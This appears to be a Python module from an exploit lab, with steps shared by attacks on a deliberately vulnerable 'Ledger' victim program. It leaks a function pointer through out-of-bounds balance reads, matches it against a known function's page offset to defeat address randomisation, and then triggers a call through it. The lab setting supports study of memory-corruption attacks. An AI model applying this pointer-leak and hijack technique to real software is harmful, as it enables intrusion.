"""What the attacks on the ledger share: finding its function pointer, and having it called."""

from rewritelab.attacks.anatomy import Image
from rewritelab.attacks.model import AttackBroken, Attacker
from rewritelab.attacks.survey import PAGE_SIZE
from rewritelab.attacks.victims.ledger import ACCOUNTS, Ledger

PRINTER = "print_plain"
"""Where the pointer leads until it is changed."""

_FARTHEST = 8


def find_pointer(attacker: Attacker) -> int:
    """The account number that names the pointer, from a run of the attacker's own copy."""
    printer = Image(attacker.copy, 0).address(PRINTER)
    with attacker.run_copy() as channel:
        ledger = Ledger(channel)
        for account in range(ACCOUNTS, ACCOUNTS + _FARTHEST):
            value = ledger.balance(account)
            if value and (value - printer) % PAGE_SIZE == 0:
                detail = f"in its own copy, account {account} is the pointer to {PRINTER}"
                attacker.did("find the pointer", detail)
                return account
    raise AttackBroken("found no function pointer after the accounts of its own copy")


def call_pointer(attacker: Attacker, target: Ledger) -> None:
    attacker.did("call", "`show` calls through the pointer")
    target.show(0)
    target.quit()
